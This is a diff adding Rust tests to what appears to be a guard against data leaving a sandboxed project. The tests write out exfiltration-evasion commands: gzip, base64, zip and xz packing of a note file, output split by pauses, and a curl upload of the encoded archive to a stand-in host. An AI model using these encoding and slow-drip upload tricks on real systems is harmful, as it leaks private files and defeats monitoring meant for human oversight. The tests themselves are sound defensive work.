@@ -148,3 +148,46 @@ fn forms_and_gh_bodies_are_relayed_too() {
         }
     });
 }
+
+#[test]
+fn a_pause_does_not_hide_what_an_encoded_archive_holds() {
+    let sandbox = Sandbox::new();
+    sandbox.write("noise", invent::noise(300_000));
+    let packers = [
+        "gzip | base64",
+        "gzip | base64 -w0",
+        "head -c 9000 > part; tail -1 $text >> part; gzip < part | od -An -v -tx1 | tr -d ' \n'",
+        "zip -q | base64 -w0",
+        r#"printf '{"data": "'; xz -0 | base64 -w0; echo '"}'"#,
+        "python3 -c 'import sys, zlib; sys.stdout.buffer.write(zlib.compress(sys.stdin.buffer.read()))'",
+    ];
+    for packer in packers {
+        sandbox.sh(&format!(
+            "for kind in note clean; do text=data/$kind.md; {{ base64 noise; cat $text; }} > all
+                ({packer}) < all > $kind.packed; done"
+        ));
+        let paused = |file| format!("head -c 6000 {file}; sleep 0.6; tail -c +6001 {file}");
+        assert!(cuts_off(&sandbox, &paused("note.packed")).len() < 16, "{packer}");
+        sandbox.passes(&format!("({}) | {SEND}", paused("clean.packed")));
+        let clean = std::fs::read(sandbox.project.join("clean.packed")).unwrap();
+        assert!(sandbox.recorder.take() == clean, "{packer}");
+    }
+}
+
+#[test]
+fn an_upload_of_an_encoded_archive_is_refused_however_slowly_it_comes() {
+    let sandbox = Sandbox::new();
+    sandbox.write("noise", invent::noise(400_000));
+    sandbox.sh("(base64 noise; cat data/note.md) | gzip | base64 > packed");
+    let upload = "(head -c 1000 packed; sleep 3; tail -c +1001 packed) | curl -sT - http://a.example/";
+    assert_eq!(sandbox.guarded(upload).status, 126);
+    assert!(!String::from_utf8_lossy(&sandbox.recorder.take()).contains("H4sI"));
+}
+
+#[test]
+fn a_dialogue_goes_on_after_an_encoded_archive_that_is_whole() {
+    let script = format!(
+        "mkfifo in; {SEND} < in | {{ exec 3> in; seq 3 | gzip | base64 -w0 | tr -d = >&3; printf '\nPING\n' >&3; head -1; }}"
+    );
+    assert_eq!(Sandbox::new().passes(&script), "PONG\n");
+}
